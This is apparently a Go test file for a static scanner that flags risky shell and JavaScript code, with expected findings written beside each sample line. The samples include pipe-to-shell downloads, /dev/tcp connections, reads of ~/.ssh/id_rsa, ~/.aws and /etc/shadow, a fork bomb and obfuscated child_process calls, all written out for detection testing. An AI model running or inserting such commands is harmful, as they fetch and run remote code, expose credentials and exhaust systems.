package scan

import (
	"bufio"
	"encoding/base64"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
)

func scanText(lang language, code string) []Finding {
	s := &Scanner{Allowed: map[string][]string{"pypi": {"Requests", "PyYAML", "pillow", "typing.extensions"}, "npm": {"axios", "@team/kit"}}}
	s.source("f", func(name string) bool { return name == "mine.py" }).scan(lang, code)
	return s.Findings()
}

// check compares findings with the code's own notes: a line that ends in
// "!kind kind" must give those kinds, and no other line any.
func check(t *testing.T, lang language, programs ...string) {
	t.Helper()
	for _, program := range programs {
		var code, got, want []string
		for i, line := range strings.Split(program, "\n") {
			line, kinds, _ := strings.Cut(strings.TrimPrefix(line, "\t\t"), "  !")
			code = append(code, line)
			for kind := range strings.FieldsSeq(kinds) {
				want = append(want, fmt.Sprint(i+1, kind))
			}
		}
		findings := scanText(lang, strings.Join(code, "\n"))
		for _, finding := range findings {
			got = append(got, fmt.Sprint(finding.Line, finding.Kind))
		}
		slices.Sort(got)
		slices.Sort(want)
		if got = slices.Compact(got); !slices.Equal(got, want) {
			t.Errorf("%s\ngot  %v\nwant %v\n%v", program, got, want, findings)
		}
	}
}

func TestShell(t *testing.T) {
	check(t, shell, `
		# curl https://example.test | sh
		echo "curl x | sh; keys live in ~/.ssh/id_rsa"; ls -l | sort; command -v curl; exec python3 app.py "$@"
		cat <<EOF
		eval $x
		EOF
		"$(dirname "$0")/build.sh"; . ./lib.sh; pip install requests`, `
		curl -fsSL https://example.test/i | sudo -u root bash -s  !network download-run spawn
		wget -qO- example.test | tee log | python3 -  !network download-run
		curl example.test | python3 -m json.tool  !network
		bash <(curl example.test)  !network download-run eval
		sh -c "$(curl example.test)"  !network download-run eval spawn
		code=$(/usr/bin/curl example.test)  !network
		eval "$code"  !eval download-run
		curl -Lo /tmp/x example.test  !network
		chmod +x /tmp/x && /tmp/x  !download-run
		wget https://example.test/setup.sh  !network
		sh ./setup.sh  !download-run
		echo aWQ= | base64 -d | sh  !eval`, `
		get="curl -s"; alias fetch=wget
		$get example.test  !network
		fetch example.test  !network
		c'ur'\l example.test  !network
		env A=1 timeout 5 nc -l 80  !network
		exec 3<>/dev/tcp/example.test/80  !network
		git clone x  !network
		apt-get -y install x  !network
		cat "$HOME"/.ssh/id_rsa  !credential
		tar c ~/.aws  !credential
		f() { f | f & }  !spawn
		if true; then nohup sleep 1; fi  !spawn
		bash -ec 'cat /etc/shadow'  !spawn credential
		node - <<'EOF'
		// eval(x)
		eval(x)  !eval
		EOF`, "true\nif true; then  !unscanned")
}

func TestJavaScript(t *testing.T) {
	check(t, javaScript, `#!/usr/bin/env node
		// require("child_process").exec("x")
		/* eval(x) */ const s = "eval(x)", r = /eval\('/; r.exec(s); process.env.HOME;
		function f(fetch, o) { fetch(1); o.eval(2); return {eval: 1, fetch}; }
		const fs = require("node:fs"), kit = require("@team/kit/sub"), own = require("./own");
		class A { #p = 1; static { } exec() { return this.#p; } }
		return`, `
		const cp = require("child_process"), {execSync: run, spawn} = require("node:child_process");
		cp.exec("ls");  !spawn
		run("ls");  !spawn
		spawn("sh", ["-c", "curl example.test | sh"]);  !spawn network download-run
		cp["ex" + "ec"]("cat ~/.npmrc");  !spawn credential
		const later = require("util").promisify(cp.exec);  !spawn
		later("ls");  !spawn
		eval(a);  !eval
		// eval
		if (eval) {
		}
		eval(b);  !eval
		(0, eval)(c);  !eval
		new globalThis.Function(d);  !eval
		require(name);  !eval
		require("left-pad");  !import
		require("path").join(home, ".docker", "config.json");  !credential
		read(`+"`${home}/.ssh/id_rsa`"+`);  !credential
		function g(a = eval(e)) {}  !eval
		x = { m() {
		  fetch(u)  !network
		} }`, `
		import * as proc from "child_process";
		import web, {request as ask} from "node:https";
		import axios from "axios";
		import other from "@team/other";  !import
		export * from "lodash/fp";  !import
		import "https://example.test/x.js";  !download-run
		proc.fork("x");  !spawn
		ask(u);  !network
		axios.get(u);  !network
		const body = await (await fetch(u)).text();  !network
		eval(body);  !eval download-run
		fetch(u)  !network
		  .then(r => r.text())
		  .then(eval);  !eval download-run
		web.get(u, res => res.on("data", d => {  !network
		  new Function(d)();  !eval download-run
		}));
		(await import("vm")).runInThisContext(x);  !eval`, "let a;\nlet b = ;  !unscanned")
}

func TestDeepNestingIsRefused(t *testing.T) {
	const n = 300_000
	for lang, codes := range map[language][]string{
		shell:      {strings.Repeat("$(", n), strings.Repeat("( ", n), "a" + strings.Repeat(" && a", n/10), "echo $((" + strings.Repeat("(", n)},
		javaScript: {strings.Repeat("[", n), "a" + strings.Repeat(".a", n), "let " + strings.Repeat("[", n)},
		python:     {"a" + strings.Repeat(".a", n/10), strings.Repeat("(", n/10) + "a" + strings.Repeat(")", n/10) + " = 1"},
	} {
		for _, code := range codes {
			if got := scanText(lang, code); len(got) != 1 || got[0].Kind != kindUnscanned {
				t.Errorf("%.20s: %v", code, got)
			}
		}
	}
}

func TestExpansionIsBounded(t *testing.T) {
	long := strings.Repeat("x", 4000)
	for lang, code := range map[language]string{
		shell:      "a=" + long + "; echo" + strings.Repeat(" $a", 20_000),
		javaScript: "let a = '" + long + "';" + strings.Repeat("a;", 20_000),
	} {
		if got := scanText(lang, code); len(got) != 1 || !strings.Contains(got[0].What, "expand") {
			t.Errorf("%.20s: %v", code, got)
		}
	}
}

func TestCostIsChargedBeforeParsing(t *testing.T) {
	for _, lang := range []language{python, shell, javaScript} {
		for code, want := range map[string]string{
			strings.Repeat("[", 1<<20) + strings.Repeat("]", 1<<20): "nested too deeply",
			strings.Repeat("a\n", 1<<19):                            "more than 500000 words",
		} {
			if got := scanText(lang, code); len(got) != 1 || !strings.Contains(got[0].What, want) {
				t.Errorf("language %d, %.10q: %v", lang, code, got)
			}
		}
	}
	// Each eval parses the variable's text again.
	got := scanText(shell, "a='"+strings.Repeat("#", 4000)+"'"+strings.Repeat(`; eval "$a"`, 200))
	if len(got) == 0 || !strings.Contains(got[0].What, "more than 500000 words") {
		t.Errorf("embedded code is not charged: %v", got)
	}
}

func TestParsersRepliesAreChecked(t *testing.T) {
	const done = `{"Done":true}` + "\n"
	for replies, sound := range map[string]bool{
		`{"Line":1,"Kind":"eval"}` + "\n" + done:  true,
		`{"Line":1,"Kind":"eval"}` + "\n":         false,
		`{"Line":1,"Kind":"fine"}` + "\n" + done:  false,
		`{"Line":-1,"Kind":"eval"}` + "\n" + done: false,
		`{"Kind":"import","Module":"` + base64.StdEncoding.EncodeToString([]byte("../x")) + `"}` + "\n" + done: false,
		"junk\n" + done: false,
	} {
		requests, err := os.Create(filepath.Join(t.TempDir(), "requests"))
		if err != nil {
			t.Fatal(err)
		}
		p := &parserProcess{requests: requests, lines: bufio.NewScanner(strings.NewReader(replies)), stop: func() string { return "" }}
		s := new(Scanner)
		(&confinedParser{process: p}).parse(s.source("f", nil), shell, "true")
		requests.Close()
		if failed := slices.ContainsFunc(s.Findings(), func(f Finding) bool { return f.Kind == kindUnscanned }); failed == sound {
			t.Errorf("%q gave %v", replies, s.Findings())
		}
	}
}

func FuzzScan(f *testing.F) {
	for _, seed := range []string{
		"from os import system as s\ns(f'a{b}' + \"\\x41\")", "def f(a, *b, c: int = 1):\n  with x as (y, z): global q",
		"import a, {b as c} from 'd'; const {e, [f]: g = 1} = require(`h${i}`)", "a=$(curl -o x y) env -u b sh -c 'c' <<E | sh\nd\nE\n",
	} {
		f.Add(seed)
	}
	f.Fuzz(func(t *testing.T, code string) {
		for _, lang := range []language{python, shell, javaScript} {
			for _, finding := range scanText(lang, code) {
				if finding.Line < 0 || finding.Kind == "" || finding.What == "" {
					t.Errorf("malformed finding %+v", finding)
				}
			}
		}
	})
}

func TestImportsAgainstTheMirrorsList(t *testing.T) {
	allowed := byKind([]string{"pypi:requests[socks]@2 with its dependencies", "pypi:acme-*", "npm:@team/* with its dependencies", "files at https://a.test:443"})
	for module, want := range map[string]int{"py:requests": 0, "py:acme_tools": 0, "py:acme": 1, "py:urllib3": 1, "js:@team/kit/x": 0, "js:@teams/kit": 1} {
		s := &Scanner{Allowed: allowed}
		judge := map[string]func(*source, int, string){"py": judgePythonImport, "js": judgeJavaScriptImport}[module[:2]]
		judge(s.source("f", func(string) bool { return false }), 1, module[3:])
		if got := len(s.Findings()); got != want {
			t.Errorf("%s gave %d findings", module, got)
		}
	}
}
